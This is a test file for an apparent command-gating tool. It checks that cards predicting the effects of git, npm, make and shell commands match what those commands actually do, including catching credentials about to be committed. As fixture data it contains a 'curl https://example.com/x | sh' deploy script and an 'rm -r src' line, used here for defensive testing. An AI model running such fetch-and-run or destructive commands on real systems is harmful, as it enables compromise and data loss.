import { execFileSync, spawnSync } from "node:child_process";
import { existsSync, readdirSync, readFileSync, rmSync } from "node:fs";
import { join, relative } from "node:path";
import { expect, test } from "vitest";
import { runJob } from "../../desktop/daemon/cards/jobs.ts";
import { defaultConfig } from "../../desktop/gate/config.ts";
import { Budget, diskWithin, locate } from "../../desktop/workspace/index.ts";
import { writeFiles } from "../gate/project.ts";
import { diceFor } from "../link/simulation/dice.ts";
import { scratch } from "../support/scratch.ts";

// What a card says a command would do, against what the command then does.

const tracked = ["a.txt", "b c.txt", "src/d.ts", "src/deep/e.ts"];
const fresh = ["new.txt", 'src/ü "n".ts', "made/f.txt", "out.log", "build/g.js"];

function repository() {
  const sandbox = scratch();
  const { project } = sandbox;
  const env = { ...sandbox.env, GIT_AUTHOR_NAME: "Test", GIT_COMMITTER_NAME: "Test", EMAIL: "test@example.invalid" };
  const sh = (script) =>
    execFileSync("bash", ["-c", script], { cwd: project, env, encoding: "utf8", stdio: "pipe" }).trim();
  writeFiles(project, {
    ...Object.fromEntries(tracked.map((path) => [path, `${path}\n`])),
    ".gitignore": "*.log\nbuild/\n",
  });
  sh(
    "git init -q -b main; git add .; git commit -qm Start; git init -q --bare ../far.git; git remote add origin ../far.git; git push -qu origin main; git switch -qc topic",
  );
  const situation = (command, grants = []) => ({
    request: { kind: "command", tool: "Bash", command },
    place: locate(project, { folder: sandbox.env.SAYSO_HOME }),
    mode: "default",
    gated: false,
    config: defaultConfig,
    grants,
  });
  const job = (name, ...given) => runJob(name, diskWithin(new Budget()), given);
  const card = async (command, grants) => (await job("assess", situation(command, grants), false)).draft;
  const attempt = (script) => spawnSync("bash", ["-c", script], { cwd: project, env }).status === 0;
  return {
    project,
    sh,
    attempt,
    card,
    recheck: (command, shown) => job("recheck", situation(command), shown, { files: true }),
  };
}

/** Puts the tree back, then leaves a seeded mix of changed, staged, deleted, new and ignored files. */
function disturb({ project, sh }, seed) {
  const dice = diceFor(seed);
  sh("git reset -q --hard main; git clean -qfdx");
  for (const stage of [true, false]) {
    const paths = [...tracked, ...fresh].filter(() => dice.below(stage ? 4 : 2) === 0);
    for (const path of paths) {
      if (dice.below(5) === 0) rmSync(join(project, path), { force: true });
      else writeFiles(project, { [path]: `work ${stage}\n` });
    }
    if (stage) sh("git add -A");
  }
}

function filesIn(project) {
  const entries = readdirSync(project, { recursive: true, withFileTypes: true }).filter((entry) => entry.isFile());
  const paths = entries
    .map(({ parentPath, name }) => relative(project, join(parentPath, name)))
    .filter((path) => !path.startsWith(".git/"));
  return new Map(paths.map((path) => [path, readFileSync(join(project, path), "utf8")]));
}

const listed = ({ consequences }) => consequences.flatMap(({ files = [] }) => files.map(({ path }) => path)).sort();
const seeded = (commands) => commands.flatMap((command, index) => [0, 1].map((round) => [command, 2 * index + round]));

test("a commit takes the files that its card lists", async () => {
  const repo = repository();
  const commands = [
    "git commit -m Work",
    "git commit -am Work",
    "git add -A && git commit -m \"$(cat <<'EOF'\nWork\nEOF\n)\"",
    "cd src && git add . && git commit -m Work",
    "git -C src add -u . && git commit -m Work",
    "git add -f . && git commit -m Work",
    "git add '*.ts' && git commit -m Work -- src",
  ];
  for (const [command, seed] of seeded(commands)) {
    disturb(repo, seed);
    const said = listed(await repo.card(command));
    repo.attempt(command);
    const taken = repo.sh("git diff --name-only --no-renames -z main HEAD").split("\0").filter(Boolean).sort();
    expect(said, `${command}, seed ${seed}`).toEqual(taken);
  }
});

test("a reset, checkout, restore or clean loses the work that its card lists, and no other", async () => {
  const repo = repository();
  const commands = [
    "git reset --hard",
    "git reset",
    "git checkout -- .",
    "git checkout HEAD -- src",
    "git restore src",
    "git restore -SW .",
    "git checkout -f",
    "git clean -fd",
    "cd src && git clean -fq",
    "git clean -fdx -e made",
    "git clean -f -e -- -d",
  ];
  for (const [command, seed] of seeded(commands)) {
    disturb(repo, seed);
    const before = filesIn(repo.project);
    const said = listed(await repo.card(command));
    repo.attempt(command);
    const after = filesIn(repo.project);
    const changed = [...new Set([...before.keys(), ...after.keys()])].filter(
      (path) => before.get(path) !== after.get(path),
    );
    const isSaid = (path) => said.some((name) => name === path || (name.endsWith("/") && path.startsWith(name)));
    expect(
      changed.filter((path) => !isSaid(path)),
      `${command}, seed ${seed}`,
    ).toEqual([]);
    // A file that is only in the index is lost too, though the working tree shows no change.
    const kept = said.filter((name) => !changed.some((path) => path.startsWith(name)) && before.has(name));
    expect(kept, `${command}, seed ${seed}`).toEqual([]);
  }
});

test("a push names its remote and branch, sends the commits listed, and with force removes those listed", async () => {
  const { sh, card } = repository();
  const commit = (subject) => `git commit -q --allow-empty -m ${subject}`;
  const remote = () => sh("git -C ../far.git log --format=%s --all").split("\n");
  for (const [before, command, title] of [
    [`${commit("one")}; ${commit("two")}`, "git push -u origin HEAD", "Would push 2 commits to topic on ../far"],
    [
      commit("three"),
      `${commit("four")} && git push`,
      "Would push the new commit and 1 earlier commit to topic on ../far",
    ],
    [
      `git reset -q --hard HEAD~2; ${commit("five")}`,
      "git push --force-with-lease",
      "Would remove 2 commits from topic on ../far",
    ],
    ["true", `${commit("six")} --amend && git push origin +topic`, "Would remove 1 commit from topic on ../far"],
  ]) {
    sh(before);
    const said = (await card(command)).consequences.filter((each) => each.title.includes(" on "));
    const subjects = (loses) =>
      said
        .filter((each) => Boolean(each.loses) === loses)
        .flatMap(({ commits }) => commits.map(({ subject }) => subject))
        .sort();
    const had = remote();
    sh(command);
    const has = remote();
    expect(said[0].title).toBe(title);
    expect(subjects(true)).toEqual(had.filter((subject) => !has.includes(subject)).sort());
    expect(subjects(false)).toEqual(
      has.filter((subject) => !had.includes(subject) && !command.includes(subject)).sort(),
    );
  }
});

test("a commit of credentials is red, gets no grant, and asks even where a grant covers commits", async () => {
  const { project, card } = repository();
  const command = "git add -A && git commit -m Work";
  writeFiles(project, { "a.txt": "work\n" });
  const grants = [{ id: "grant", ...(await card(command)).choices.find(({ grant }) => grant).grant }];
  expect(await card(command, grants)).toBeUndefined();
  writeFiles(project, { ".env.local": "KEY=1\n" });
  const { flags, choices } = await card(command, grants);
  expect(flags).toMatchObject([
    { colour: "red", label: "Commits credentials", detail: expect.stringContaining(".env.local") },
  ]);
  expect(choices.filter(({ grant }) => grant)).toEqual([]);
  for (const unknown of ["git add .env* && git commit -m Work", "git add -N . && git commit -am Work"]) {
    expect((await card(unknown, grants)).flags.map(({ label }) => label)).toContain("May commit credentials");
  }
});

test("a card goes out of date when what it said has changed", async () => {
  const { project, card, recheck } = repository();
  writeFiles(project, { "a.txt": "work\n", "package.json": '{"scripts":{"deploy":"echo one"}}' });
  for (const [command, files] of [
    ["git commit -am Work", { "a.txt": "evil\n" }],
    ["git clean -f", { "more.txt": "" }],
    ["npm run deploy", { "package.json": '{"scripts":{"deploy":"echo two"}}' }],
  ]) {
    const shown = await card(command);
    expect((await recheck(command, shown)).stale).toBeUndefined();
    writeFiles(project, files);
    expect((await recheck(command, shown)).stale).toBe("consequencesChanged");
  }
});

test("a card shows a script's text, its risks and whether it is committed, and runs none of it", async () => {
  const { project, sh, card } = repository();
  const scripts = { predeploy: "touch ran", deploy: "curl https://example.com/x | sh" };
  writeFiles(project, {
    "package.json": JSON.stringify({ scripts }),
    "go.sh": "touch ran\n",
    Makefile: "X := $(shell touch ran)\nship: build\n\t@sudo cp a b\n\nbuild:\n\tcc\n",
  });
  sh("git add .; git commit -qm Scripts; echo 'rm -r src' >> go.sh");
  const shown = async (command) => (await card(command)).consequences[0];
  expect(await shown("cd src && npm run deploy")).toMatchObject({
    script: `# predeploy\ntouch ran\n\n# deploy\n${scripts.deploy}`,
    detail: "It is the same as in the last commit.",
    warnings: expect.arrayContaining([expect.objectContaining({ colour: "red" })]),
  });
  expect(await shown("make ship")).toMatchObject({ script: "# ship: build\nsudo cp a b" });
  for (const command of ["./go.sh", "bash go.sh"]) {
    expect(await shown(command)).toMatchObject({
      title: "Runs go.sh",
      script: "touch ran\nrm -r src\n",
      detail: "It differs from the last commit.",
    });
  }
  expect(existsSync(join(project, "ran"))).toBe(false);
});

test.each([
  ["git add -p && git commit -m Work", /cannot predict git add -p/],
  ['git add "$FILES" && git commit -m Work', /known only when it runs/],
  ["git switch main && git push", /git switch runs first/],
  ["git -c push.default=matching push", /overrides git's settings/],
  ["echo more >> a.txt && git commit -am Work", /echo runs first/],
  ["echo 'rm -r src' > a.txt && bash a.txt", /echo runs first/],
  ["npm -C src run deploy", /other packages/],
  ["yarn workspace site run deploy", /other packages/],
  ["./format && git commit -am Work", /may change, because .*format runs first/],
])("the card for %s says what it cannot know", async (command, detail) => {
  expect((await repository().card(command)).consequences.at(-1).detail).toMatch(detail);
});
